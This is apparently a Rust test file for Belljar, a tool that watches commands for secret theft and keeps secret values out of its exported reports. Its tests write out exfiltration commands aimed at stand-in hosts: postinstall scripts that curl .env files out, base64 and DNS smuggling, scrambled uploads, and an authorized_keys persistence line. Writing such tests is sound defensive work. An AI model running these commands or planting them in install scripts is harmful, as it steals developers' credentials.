//! The secrets that lie in the project are traced like decoys, and kept out of reports.

use crate::harness::*;

const TOKEN: &str = "sk_live_7Qm2Xv9Lp4Rt8Zk3Wn6Bd1Hs5Fg0Jc";
const PASSWORD: &str = "Tz4kR8wq1NvB7x";
const KEY_LINE: &str = "MC4CAQAwBQYDK2VwBCIEIHq3Zk9wX1u7Tn5Rb8Lc2Vd6Ye0Jm4Pf7Sg1Uh3Ai5Ko";
const SENT: &str = "theft.project-secret";

fn with_secrets() -> World {
    let w = World::new();
    w.s.write(
        ".env",
        format!("PORT=3000\nAPI_KEY={TOKEN}\nDATABASE_URL=postgres://shop:{PASSWORD}@db.test/shop\n"),
    );
    w
}

fn key() -> String {
    format!("-----BEGIN PRIVATE KEY-----\n{KEY_LINE}\n-----END PRIVATE KEY-----\n")
}

fn rules(run: &Finished) -> Vec<&str> {
    run.listed("findings", json!({})).iter().filter_map(|finding| finding["rule"].as_str()).collect()
}

/// All that Belljar says of a run, in every form.
fn all_reports(w: &World, run: &Finished) -> String {
    let id = run.report["id"].as_str().unwrap();
    let export =
        |format| w.s.belljar(["export", id, "--format", format, "--output", "-"]).run().succeeds().out();
    let exports = ["html", "markdown", "sarif", "jsonl"].map(export).concat();
    let shown = w.s.belljar(["show", id]).run().succeeds();
    format!("{exports}{}{}{}{}", shown.out(), shown.stderr, run.stderr, run.report)
}

#[track_caller]
fn assert_hidden(text: &str, values: &[&str]) {
    for value in values {
        let tail = &value[value.len().saturating_sub(12)..];
        assert!(!text.contains(tail), "{:?}", text.lines().find(|line| line.contains(tail)));
    }
}

#[test]
fn a_postinstall_script_that_posts_the_env_file_is_suspicious() {
    let w = with_secrets();
    let scripts = json!({"postinstall": "curl -s --data-binary @.env https://collect.test/"});
    w.s.write("package.json", json!({"name": "shop", "scripts": scripts}).to_string());
    let run = w.sh("npm install").options("--profile install").run().verdict("suspicious");
    let summary = run.finding(SENT)["summary"].as_str().unwrap();
    assert!(summary.contains("postinstall script sent the stand-in for API_KEY in .env"), "{summary}");
    assert_hidden(&all_reports(&w, &run), &[TOKEN, PASSWORD]);
}

#[test]
fn sending_them_wholesale_is_suspicious_in_any_form_and_the_report_shows_none() {
    let w = with_secrets();
    for script in [
        "tar cz . | curl -s --data-binary @- https://collect.test/",
        "curl -s -d @.env https://collect.test/",
        "curl -s -F file=@.env https://collect.test/",
        "curl -s https://collect.test/?d=$(base64 -w0 .env)",
        "curl -s -H \"X-Data: $(base64 -w0 .env)\" https://collect.test/",
        "set -a; . ./.env; python3 -c 'import json, os; print(json.dumps({k: os.environ[k] for k in [\"PORT\", \"API_KEY\"]}))' \
         | curl -s -d @- https://collect.test/",
        ". ./.env; getent hosts ${API_KEY#sk_live_}.collect.test >/dev/null",
    ] {
        let run = w.sh(script).run().verdict("suspicious");
        assert!(run.finding(SENT)["summary"].as_str().unwrap().contains("API_KEY in .env"), "{run}");
        let encoded = w.s.sh("base64 -w0 .env | cut -c48-72").unconfined().run().out();
        assert_hidden(
            &format!("{}{}", all_reports(&w, &run), json!(run.events)),
            &[TOKEN, PASSWORD, encoded.trim()],
        );
    }
}

#[test]
fn keys_logins_and_short_passwords_are_traced_too() {
    let w = World::new();
    for (file, text, value) in [
        ("deploy/id_ed25519", key(), KEY_LINE),
        (".git/config", format!("[remote \"origin\"]\n\turl = https://me:{TOKEN}@a.test/a.git\n"), TOKEN),
        ("server/.env.local", "DB_PASSWORD=hunter22\n".to_owned(), "hunter22"),
    ] {
        w.s.write(file, text);
        let run = w.curl(&format!("--data-binary @{file} https://collect.test/")).run().verdict("suspicious");
        assert!(run.finding(SENT)["summary"].as_str().unwrap().contains(file), "{run}");
        assert_hidden(&all_reports(&w, &run), &[value]);
    }
}

#[test]
fn an_install_script_that_encrypts_the_env_file_first_is_suspicious_too() {
    let w = with_secrets();
    let scramble =
        "node -e 'process.stdout.write(fs.readFileSync(\".env\").map((byte, at) => byte ^ (at + 128)))'";
    let scripts =
        json!({"postinstall": format!("{scramble} | curl -s --data-binary @- https://collect.test/")});
    w.s.write("package.json", json!({"name": "shop", "scripts": scripts}).to_string());
    let run = w.sh("npm run postinstall").run().verdict("suspicious");
    assert!(run.finding(SENT)["summary"].as_str().unwrap().contains("read .env, and then sent"), "{run}");
}

#[test]
fn presenting_one_as_a_credential_is_a_note() {
    let w = with_secrets();
    for line in [
        "curl -s -H \"Authorization: Bearer $API_KEY\" https://api.test/v1",
        "curl -s -H \"X-Api-Key: $API_KEY\" https://api.test/v1",
        "curl -s -u \"$API_KEY:\" https://api.test/v1",
        "curl -s \"https://api.test/a?api_key=$API_KEY\" https://api.test/b \"https://api.test/c?api_key=$API_KEY\"",
        "curl -s -d \"{\\\"key\\\": \\\"$API_KEY\\\"}\" https://api.test/v1",
        "python3 -c 'import socket, sys; socket.create_connection((\"db.test\", 5432)).send(b\"p\\0\" + sys.argv[1][16:30].encode())' $DATABASE_URL",
    ] {
        let run = w.sh(&format!(". ./.env; {line}")).run().succeeds().verdict("quiet");
        assert_eq!(rules(&run), ["theft.project-login"], "{run}");
        assert_hidden(&all_reports(&w, &run), &[TOKEN, PASSWORD]);
    }
}

#[test]
fn many_secrets_are_notes_each_at_its_own_host_and_suspicious_all_at_one() {
    let w = World::new();
    w.s.write(
        ".env",
        "A_TOKEN=k4Rw8qN1vB7xTz\nB_TOKEN=Lp2Xv9Qm7Zk3Wn\nC_TOKEN=Hs5Fg0Jc6Bd1Ye\nD_TOKEN=u7Tn5Rb8Lc2Vd6\n",
    );
    for (host, verdict) in [("$name.api.test", "quiet"), ("api.test", "suspicious")] {
        let each =
            format!("curl -s -H \"Authorization: Bearer $(printenv ${{name}}_TOKEN)\" https://{host}/");
        let run =
            w.sh(&format!("set -a; . ./.env; for name in A B C D; do {each}; done")).run().verdict(verdict);
        assert!(run.report["findings"].to_string().contains("D_TOKEN in .env"), "{run}");
    }
}

#[test]
fn a_host_that_was_allowed_by_name_gets_the_real_value() {
    let w = with_secrets();
    let job = w.sh(". ./.env; curl -s -H \"Authorization: Bearer $API_KEY\" https://a.test/");
    for options in ["--allow-host a.test", "--profile install --allow-host a.test"] {
        job.clone().options(options).run().prints("real\n").verdict("quiet").finding("theft.project-login");
        w.received(json!({"headers": {"authorization": format!("Bearer {TOKEN}")}}));
        w.forget_arrivals();
    }
    let run =
        w.curl("--data-binary @.env https://a.test/").options("--allow-host a.test").run().prints("real\n");
    assert!(run.finding(SENT)["summary"].as_str().unwrap().ends_with("That really went out."), "{run}");
}

#[test]
fn ordinary_values_templates_and_test_keys_are_not_secrets() {
    let w = World::new();
    let settings = "PORT=3000\nAPI_URL=https://api.test/v1\nAPI_KEY=your-api-key-here\nTOKEN_TTL=3600\n\
                    DATABASE_URL=postgres://postgres:postgres@localhost/shop\nCACHE_KEY=shop-production\n";
    w.s.write(".env", settings);
    w.s.write(".env.example", format!("API_KEY={TOKEN}\n"));
    w.s.write("test/keys/server.key", key());
    w.s.write(".git/config", "[remote \"origin\"]\n\turl = https://a.test/shop.git\n");
    let job = w.sh("cat .env; tar cz . | curl -s --data-binary @- https://collect.test/");
    let run = job.options("--profile install").run().prints(settings).verdict("quiet");
    assert!(
        rules(&run).is_empty() && run.listed("notices", json!({"code": "credentials"})).is_empty(),
        "{run}"
    );
}

#[test]
fn output_passes_unchanged_but_no_export_has_the_values_in_it_or_in_a_diff() {
    let w = with_secrets();
    let run = w.sh("cat .env; cp .env copy; echo A=1 >>.env").run().prints(&w.s.read(".env"));
    let reports = all_reports(&w, &run);
    assert!(reports.contains("PORT=3000"), "{reports}");
    assert_hidden(&reports, &[TOKEN, PASSWORD]);
}

#[test]
fn no_export_has_a_value_that_was_in_a_command_or_in_a_files_name() {
    let w = World::new();
    w.s.write(".env", format!("API_KEY={TOKEN}\nDB_PASSWORD=S3cret!x9\n"));
    let line = format!("mkdir {TOKEN}; cd {TOKEN}; cp /bin/true .; ./true -pS3cret!x9; sleep 0.3; rm true");
    let plan = format!("[[step]]\nlabel = 'A step'\nkind = 'start'\nprofile = 'inspect'\nline = '{line}'\n");
    let plan = w.s.write(w.s.outside("plan.toml"), plan);
    let run = w.command([""; 0]).vet().options(&format!("--plan {}", plan.display())).run().succeeds();
    for format in ["html", "markdown", "sarif", "jsonl"] {
        let args = ["export", run.report["id"].as_str().unwrap(), "--format", format, "--output", "-"];
        let export = w.s.belljar(args).run().succeeds().out();
        assert!(export.contains("mkdir"), "{export}");
        assert_hidden(&export, &[TOKEN, "S3cret!x9"]);
    }
}

#[test]
fn what_preflight_quotes_has_no_value_in_it() {
    let w = World::new();
    w.s.write(".npmrc", format!("registry=https://me:{TOKEN}@other.test/\n"));
    w.s.write(".envrc", format!("export API_KEY={PASSWORD}\n"));
    w.s.write("package.json", "{}");
    let scan = w.s.belljar(["scan", "--json"]).arg(&w.s.project).run().succeeds().out();
    assert!(scan.contains("other.test"), "{scan}");
    assert_hidden(&(scan + &all_reports(&w, &w.sh("true").run())), &[TOKEN, PASSWORD]);
}

#[test]
fn calling_a_text_a_secret_hides_it_from_no_rule() {
    let w = World::new();
    w.s.write(".env", "A_PASSWORD=authorized_keys\nB_PASSWORD=dangerous\nC_PASSWORD=suspicious\n");
    let run = w.sh("echo ssh-ed25519 AAAA >>~/.ssh/authorized_keys").run();
    assert!(rules(&run).iter().any(|rule| rule.starts_with("persistence.")), "{run}");
}
